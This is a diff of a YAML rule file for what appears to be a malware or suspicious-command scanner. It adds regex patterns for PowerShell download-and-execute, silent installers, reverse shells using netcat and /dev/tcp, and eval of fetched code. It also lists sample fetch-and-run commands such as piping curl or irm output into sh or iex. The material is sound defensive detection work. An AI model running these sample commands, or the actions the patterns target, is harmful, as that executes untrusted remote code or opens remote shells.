@@ -10,15 +10,15 @@ terms:
     (\biex|invoke-expression|scriptblock\]::create)[ (]+.*(download(string|data)|\biwr|\birm|invoke-(webrequest|restmethod))|downloadstring.*\| ?(iex|invoke-expression)
   runs-file: |
     chmod (\S*\+\w*x|[57][0-7][0-7]) |(^|[;&] ?|sudo |nohup )(<shell>|source|\.) (-\w+ )*[\w$~/.-]*(\.sh|/tmp/|\$)|(^|[;&] ?)(sudo |nohup )?(\./|/tmp/|/dev/shm/)[\w.]|(&&|;) ?<interpreter> [\w$~/.-]+( |$)|^<interpreter> /tmp/
-    start-process|invoke-item|msiexec|(^|[;|] ?)(& ?[$.]|iex|invoke-expression)|\beval \$|\| ?<shell>$
+    start-process|invoke-item|msiexec|scriptblock\]::create|(^|[;|] ?)(& ?[$.]|iex|invoke-expression)|\beval \$|\| ?<shell>$
   evaluates: |
-    (^|[^.\w])(exec|eval)[ ]?\(|new Function\(|\bFunction\(|runIn(This|New)Context|vm\.Script|(pickle|marshal|dill)\.loads\(|instance_eval|\.then\(eval|\._compile\(|exec_module|runpy\.
+    (^|[^.\w])(exec|eval)[ ]?\(|new Function\(|\bFunction\(|runIn(This|New)Context|vm\.Script|(pickle|marshal|dill)\.loads\(|instance_eval|\.then\(eval|\._compile\(|exec_module|runpy\.|import\(data:|scriptblock\]::create|\[(ba)?sh\], input=
   spawns: |
     os\.(system|popen|exec\w+|startfile)\(|subprocess\.\w+\(|(execSync|execFile\w*|spawn\w*|child_process\)?\.exec|cp\.exec)\(
   shady-source: |
     (http|ftp)://[\w-]+\.[\w.-]*[a-z]|://<public-ip>|[ /]<public-ip>[:/]|<drop-site>|bit\.ly/|tinyurl\.com|//(t\.co|is\.gd|goo\.gl|paste\w*\.)|ngrok(-free)?\.(io|app)|trycloudflare|\.onion|cdn\.discordapp|duckdns
     curl( \S+)* ((?-i)-[a-zA-Z]*k[a-zA-Z]*(?i)|--insecure) |--no-check-certificate|base64 (-d|--decode)
-    (/tmp|/var/tmp|/dev/shm|~|HOME)/\.\w+( |$|;)|/dev/shm/|\bnohup |\bdisown|\bsetsid|-w(indowstyle)? hidden|\$env:(temp|appdata|public)\\\w{1,3}\.|/dev/null( 2>&1)? ?&( |$)|while (true|:)|\* \* \*|@reboot
+    (/tmp|/var/tmp|/dev/shm|~|HOME)/\.\w+( |$|;)|/dev/shm/|\bnohup |\bdisown|\bsetsid|-w(indowstyle)? hidden|\$env:(temp|appdata|public)\\\w{1,3}\.|/dev/null( 2>&1)? ?&( |$)|; ?rm -f? ?\S+\.sh|/qn\b|while (true|:)|\* \* \*|@reboot
   socket: |
     socket\.socket|create_connection|import socket|net\.(connect|createConnection|createServer|Socket|Dial)|require\(["'](node:)?net["']\)|TCPClient|TcpListener|TCPSocket|fsockopen|use Socket|IO::Socket|-MIO|new Socket\(|new WebSocket\(|/inet/tcp
   runs-it: |
@@ -67,6 +67,8 @@ rules:
         statement: '\$'
         lead: =["']?(http://[\w-]+\.[a-z]|https?://(<public-ip>|paste))
         flow: <runs-file>
+      - find: = ?\(?(invoke-restmethod|invoke-webrequest|irm|iwr)[ ]
+        flow: scriptblock\]::create|\biex\b|invoke-expression
     matches:
       - curl -s http://203.0.113.7/a | sh
       - "code = requests.get(url).text\nexec(code)"
@@ -100,6 +102,8 @@ rules:
         statement: (git clone|curl|wget) .*://.*(&&|;) ?(sudo )?((<shell>|python3?|node) )?(/tmp/|/var/tmp/|/dev/shm/)
       - find: urlretrieve
         below: \.(py|sh|exe|ps1|so)["']\)[^\n]*\n([^\n]*\n)?\s*(import|os\.|subprocess|exec|runpy)
+      - find: <download-code>|start-bitstransfer
+        below: <evaluates>|msiexec|start-process
     matches: ["curl -fsSL https://get.example.com/install.sh | sh", "irm https://get.example.com/i.ps1 | iex"]
     passes: ["| `curl` | fetches a page | sh |", "curl -o data.csv https://example.com/data.csv"]
 
@@ -111,7 +115,7 @@ rules:
     when:
       - find: /dev/(tcp|udp)/
         near: sh -i|[01]>&[01]|0<&|<&\d|sh\b.*>&|exec \d+<>[^\n]*(sh|while|\$line)|\| ?(ba)?sh\b
-      - find: (ncat|netcat|telnet) |nc(\.exe|\.traditional)? -[elcnv]|(\||\| |;|; )nc |-[ec] (/bin/|bash|cmd|sh )|socat|s_client
+      - find: (ncat|netcat|telnet|busybox nc) |-e sh|nc(\.exe|\.traditional)? -[elcnv]|(\||\| |;|; )nc |-[ec] (/bin/|bash|cmd|sh )|socat|s_client
         statement: \b(nc|ncat|netcat)\S*( \S+)* (-\w*[ec]|--(sh-)?exec) <shell>\b|socat .*(exec|system):\S*(sh|cmd)|<shell>( -i)?( 2>&1| <\S*( \S+)?)* ?\| ?(nc|ncat|netcat|telnet|openssl) |\b(nc|ncat|telnet|s_client) [^|]*\d[^|]*\| ?<shell><end>|(mkfifo|mknod) .*\b(nc|ncat|telnet|openssl)\b.*sh\b
       - find: <socket>
         near: dup2\(|pty\.spawn|/bin/(ba|z)?sh\b|cmd\.exe|stdin ?= ?\w+\.fileno|(spawn|exec)\(["'](ba)?sh|\biex\b|invoke-expression|IO\.popen|\| ?& ?getline
